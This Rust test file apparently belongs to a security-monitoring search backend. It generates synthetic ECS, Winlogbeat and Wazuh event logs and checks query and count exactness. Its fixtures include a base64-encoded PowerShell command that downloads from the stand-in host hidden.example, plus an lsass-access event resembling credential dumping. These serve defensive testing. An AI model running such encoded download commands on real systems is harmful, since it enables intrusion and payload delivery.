//! With more matching documents than can be fetched, the cluster itself gives the exact answer.

use std::time::Duration;

use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use fastrand::Rng;
use serde_json::{Value, json};
use soc_core::port::{
    Comparison, Condition, Count, GapKind, Order, Paging, Question, Store, Test, Threshold,
};
use soc_core::record::Collection::{self, Alerts, Events};
use soc_core::record::{FieldName, Number};

use crate::lab::{Lab, dynamic, keywords, lines};
use crate::many_steps::check_steps;
use crate::suite::any_field::comparable;
use crate::suite::questions::Questions;
use crate::suite::{Suite, cx};

fn time(n: usize) -> String {
    format!("2025-03-0{}T{:02}:{:02}:00.{:03}Z", 1 + n % 2, n % 3, n % 7, n % 5 * 100)
}

fn command(n: usize) -> String {
    let script = format!("iwr http://hidden.example/{}", n % 3);
    let encoded = STANDARD.encode(Vec::from_iter(script.encode_utf16().flat_map(u16::to_le_bytes)));
    match n % 50 {
        0..=14 => format!("powershell.exe -enc {encoded}"),
        _ => format!(r"C:\Tools\job.exe --id {n}"),
    }
}

fn ecs_event(n: usize) -> Value {
    let pick = |words: &[&'static str]| words[n % words.len()];
    let mut event = json!({
        "@timestamp": time(n),
        "event": {"code": pick(&["1", "3", "007"]), "outcome": pick(&["success", "failure", "unknown"])},
        "host": {"name": pick(&["wks-1", "WKS-1", "wks-2", "Ärger", "ärger"])},
        "user": {"name": pick(&["ann", "bo", "-", "ANN"]), "email": "cy@example.com", "target": {"name": pick(&["ann", "root", "di"])}},
        "tags": [pick(&["a", "b", "c"]), pick(&["A", "d"])],
        "source": {"ip": format!("10.0.{}.{}", n % 3, n % 200), "bytes": n * 1_000},
        "destination": {"ip": pick(&["192.0.2.7", "2001:db8::1"]), "port": 440 + n % 7},
        "network": {"iana_number": pick(&["6", "17"])},
        "threats": [{"name": pick(&["x", "y"])}, {"name": pick(&["X", "z", "x"])}],
        "size": (n % 90).to_string(),
        "signed": n.is_multiple_of(3),
    });
    if !n.is_multiple_of(12) {
        (event["event"]["category"], event["event"]["type"]) =
            (json!(["process"]), json!(["start", "info"]));
        let program = pick(&[r"C:\Windows\lsass.exe", r"C:\Tools\job.exe"]);
        event["process"] =
            json!({"executable": program, "command_line": command(n), "pid": n % 900});
    } else {
        event["event"]["category"] = json!(["network", "intrusion_detection"]);
    }
    event
}

/// The provider, channel, number and values of a Windows event.
fn windows_event(n: usize) -> (&'static str, &'static str, u32, Value) {
    let sysmon =
        |id, data| ("Microsoft-Windows-Sysmon", "Microsoft-Windows-Sysmon/Operational", id, data);
    let security = |id, data| ("Microsoft-Windows-Security-Auditing", "Security", id, data);
    let (user, pid) = (["ann", "bo", "-"][n % 3], n % 40 * 4 + 4);
    match n % 10 {
        0..=3 => sysmon(
            1,
            json!({"Image": r"C:\Tools\job.exe", "CommandLine": command(n), "User": user, "ProcessId": pid.to_string()}),
        ),
        4 => sysmon(
            10,
            json!({"SourceImage": r"C:\Tools\dump.exe", "TargetImage": r"C:\Windows\lsass.exe"}),
        ),
        5 | 6 => security(
            4688,
            json!({"NewProcessName": r"C:\Windows\cmd.exe", "NewProcessId": format!("{pid:#x}"), "ProcessId": "0x4", "SubjectUserName": "cy", "SubjectDomainName": "CORP", "TargetUserName": user}),
        ),
        7 | 8 => security(
            4624 + (n % 2) as u32,
            json!({"TargetUserName": user, "SubjectUserName": "WKS$", "IpAddress": "::ffff:10.0.0.9"}),
        ),
        _ => ("Other", "Application", 1, json!({"Image": "no process start"})),
    }
}

fn of_winlogbeat(n: usize) -> Value {
    let (provider, channel, id, data) = windows_event(n);
    json!({"@timestamp": time(n), "winlog": {
        "provider_name": provider, "channel": channel, "event_id": id.to_string(), "event_data": data,
        "computer_name": format!("wks-{}", n % 3),
    }})
}

fn of_wazuh(n: usize) -> Value {
    let (provider, channel, id, data) = windows_event(n);
    let escaped = |(key, value): (&String, &Value)| {
        let (first, rest) = key.split_at(1);
        (first.to_lowercase() + rest, value.as_str().unwrap().replace('\\', r"\\").into())
    };
    let data = serde_json::Map::from_iter(data.as_object().unwrap().iter().map(escaped));
    let system = json!({
        "providerName": provider, "channel": channel, "eventID": id.to_string(),
        "computer": format!("wks-{}", n % 3), "systemTime": time(n),
    });
    json!({
        "timestamp": time(n + 1), "id": n.to_string(), "agent": {"id": "001", "name": "agent"},
        "rule": {"level": 3 + n % 9, "description": format!("Rule {}", n % 4), "mitre": {"id": ["T1059", (["T1003", "T1110"][n % 2])]}},
        "manager": {"name": "m"}, "data": {"win": {"system": system, "eventdata": data}},
    })
}

/// `FIELD OP VALUE,VALUE`, with `not` in front if it is negated, or `query TEXT`.
fn question(of: Collection, text: &str) -> Question {
    if let Some(text) = text.strip_prefix("not ") {
        return !question(of, text);
    }
    if let Some(text) = text.strip_prefix("query ") {
        return Condition::Text(vec![text.into()]).into();
    }
    let words = Vec::from_iter(text.splitn(3, ' '));
    let values = || words[2].split(',').map(Into::into).collect();
    let test = match words[1] {
        "is" => Test::Is(values()),
        "contains" => Test::Contains(values()),
        "starts_with" => Test::StartsWith(values()),
        "ends_with" => Test::EndsWith(values()),
        "in_network" => Test::InNetwork(vec![words[2].parse().unwrap()]),
        "gt" => Test::Compare(Comparison::Gt, Threshold::Number(Number::parse(words[2]).unwrap())),
        _ => Test::Exists,
    };
    Condition::Field(FieldName::parse(words[0], of), test).into()
}

/// Fields to group by, and `sum=FIELD`, `distinct=FIELD` or `hourly`.
fn count(of: Collection, text: &str) -> Count {
    let mut count = Count { limit: 20, ..Count::default() };
    for word in text.split(' ') {
        match word.split_once('=') {
            Some(("sum", name)) => count.sum = Some(FieldName::parse(name, of)),
            Some((_, name)) => count.distinct = Some(FieldName::parse(name, of)),
            None if word == "hourly" => count.interval = Some(Duration::from_hours(1)),
            None => count.group_by.push(FieldName::parse(word, of)),
        }
    }
    count
}

/// Each question matches some records and not all, and no answer declares a gap.
fn check(suite: &Suite<'_>, of: Collection, questions: &[&str], counts: &[&str]) {
    let all = Question::default();
    let total = |question| suite.model.list(&cx(), of, question, Paging::newest(0)).unwrap().total;
    let questions = Vec::from_iter(questions.iter().map(|text| question(of, text)));
    for question in &questions {
        assert!((1..total(&all)).contains(&total(question)), "{question:?} tells nothing apart");
        suite.check_count(of, question, &Count::default());
    }
    for text in counts {
        suite.check_count(of, &all, &count(of, text));
    }
    suite.check_count(of, &questions[0], &count(of, counts[0]));
}

fn check_ecs(suite: &Suite<'_>) {
    let questions = [
        "event_class is process_start",
        "host is ÄRGER,wks-2",
        "not user is ann",
        "user starts_with cy@",
        "event_code is 7",
        "outcome is failure",
        "protocol is udp",
        r"process ends_with \LSASS.exe",
        "command_line contains job.exe --id 1",
        "decoded contains hidden.example/1",
        "query hidden.example",
        "query process_start",
        "src_ip in_network 10.0.0.0/23",
        "dest_ip is 2001:DB8:0::1",
        "dest_port is 0x1bb",
        "bytes gt 1000000.5",
        "size gt 9",
        "tags is a",
        "threats.name is z",
        "not signed is true",
        "process.pid exists",
        "* is root",
    ];
    let counts = [
        "host user",
        "event_class outcome protocol",
        "dest_ip sum=bytes distinct=src_ip",
        "hourly process sum=size",
        "tags signed sum=bytes",
        "threats.name",
        "distinct=command_line",
        "distinct=threats.name",
        "command_line",
    ];
    check(suite, Events, &questions, &counts);
    let asked = ["host", "threats.name", "absent"].map(|name| FieldName::parse(name, Events));
    suite.check_fields(Events, &question(Events, "not decoded exists"), &asked);
}

#[test]
fn twelve_thousand_events_in_typed_fields() {
    let mut mappings = keywords();
    let ip = json!({"type": "ip"});
    mappings["properties"] = json!({
        "@timestamp": {"type": "date"}, "source.ip": ip, "destination.ip": ip,
        "destination.port": {"type": "integer"}, "threats": {"type": "nested"},
    });
    let lab = Lab::with_keys("typed", json!({"kind": "events", "format": "ecs"}));
    lab.index("1", mappings, &lines((0..12_000).map(ecs_event))).check(|suite| {
        check_ecs(suite);
        let (entities, listed) =
            (["ärger", "job.exe", "2001:db8::1"], ["192.0.2.0/24", "example.com"]);
        check_steps(suite, Events, &entities, &listed);
        let most = question(Events, "event_class is process_start");
        assert_eq!(suite.check_list(Events, &most, Order::Oldest), 11_000);
    });
}

#[test]
fn twelve_thousand_events_in_dynamic_fields() {
    let lab = Lab::with_keys("untyped", json!({"kind": "events", "format": "ecs"})).one_shard();
    lab.index("1", dynamic(), &lines((0..12_000).map(ecs_event))).check(check_ecs);
}

fn check_windows(suite: &Suite<'_>) {
    let questions = [
        "event_class is process_start",
        "action is Logon failed",
        "outcome is success",
        r"process ends_with \job.exe",
        r"file is c:\windows\lsass.exe",
        "not user is ann",
        "pid is 8",
        "parent_pid is 4",
        "src_ip is 10.0.0.9",
        r"user_alias is corp\CY",
        "decoded contains hidden",
        "query process created",
    ];
    let counts = [
        "process user",
        "action",
        "event_class host",
        "hourly",
        "hourly event_code",
        "distinct=pid",
    ];
    check(suite, Events, &questions, &counts);
    let entities = ["ann", r"corp\cy", "job.exe"];
    check_steps(suite, Events, &entities, &["10.0.0.9", "hidden.example"]);
}

#[test]
fn windows_events_inside_the_records_of_shippers() {
    let shippers = [
        ("beats", "winlogbeat", of_winlogbeat as fn(_) -> _),
        ("archives", "wazuh-archives", of_wazuh),
    ];
    for (name, format, document) in shippers {
        let mut mappings = keywords();
        mappings["properties"]["@timestamp"] = json!({"type": "date"});
        let lab = Lab::with_keys(name, json!({"kind": "events", "format": format})).one_shard();
        lab.index("1", mappings, &lines((0..6_000).map(document))).check(check_windows);
    }
}

#[test]
fn many_alerts_by_any_field() {
    let questions = [
        "data.win.system.eventID is 1,10",
        "severity is LOW",
        "technique is t1003",
        "not host is wks-1",
        "query hidden.example",
    ];
    let counts = [
        "title severity",
        "technique",
        "host status source",
        "hourly",
        "rule.level sum=rule.level",
    ];
    let lab = Lab::new("manyalerts", "wazuh").one_shard();
    lab.index("1", keywords(), &lines((0..6_000).map(of_wazuh))).check(|suite| {
        check(suite, Alerts, &questions, &counts);
        let entities = [
            "agent",
            "wks-1",
            "ann",
            r"corp\cy",
            "job.exe",
            "powershell.exe",
            "10.0.0.9",
            r"c:\tools\job.exe",
            r"c:\tools\job.exe --id 5021",
        ];
        check_steps(suite, Alerts, &entities, &["10.0.0.9", "hidden.example"]);
        suite.check_list(Alerts, &question(Alerts, questions[2]), Order::Oldest);
    });
}

#[test]
fn a_random_count_of_many_events_is_exact_or_declares_a_gap() {
    let lab = Lab::with_keys("random", json!({"kind": "events", "format": "ecs"})).one_shard();
    lab.index("1", dynamic(), &lines((0..4_500).map(ecs_event))).check(|suite| {
        let records = &suite.matching(Events, &Question::default());
        let mut random = Questions { rng: Rng::with_seed(5), records, same_ids: false };
        let mut exact = 0;
        for _ in 0..30 {
            let (call, question, count) = (cx(), random.question(1), random.count());
            let counts =
                |store: &dyn Store| store.count(&call, Events, &question, &count).map(comparable);
            let (found, gaps) = (counts(suite.store), call.gaps());
            assert!(gaps.iter().all(|gap| gap.kind == GapKind::Inexact), "{gaps:?}");
            if gaps.is_empty() {
                assert_eq!(found, counts(suite.model), "{count:?} for {question:?}");
                exact += 1;
            }
        }
        assert!(exact >= 20, "only {exact} of 30 were exact");
    });
}

#[test]
fn sums_past_what_a_double_holds_are_exact_and_fractions_are_declared() {
    let event = |n: u64| json!({"@timestamp": time(0), "big": (1 << 53) + n % 2, "share": 0.1});
    let lab = Lab::with_keys("sums", json!({"kind": "events"})).index(
        "1",
        dynamic(),
        &lines((0..2_100).map(event)),
    );
    let sum = |text| {
        let call = cx();
        let counts = lab.store().count(&call, Events, &Question::default(), &count(Events, text));
        (
            counts.unwrap().totals.sum.to_string(),
            Vec::from_iter(call.gaps().iter().map(|it| it.kind)),
        )
    };
    assert_eq!(sum("sum=big"), ((2_100 * (1_u128 << 53) + 1_050).to_string(), vec![]));
    assert_eq!(sum("sum=share"), ("210".into(), vec![GapKind::Inexact]));
}
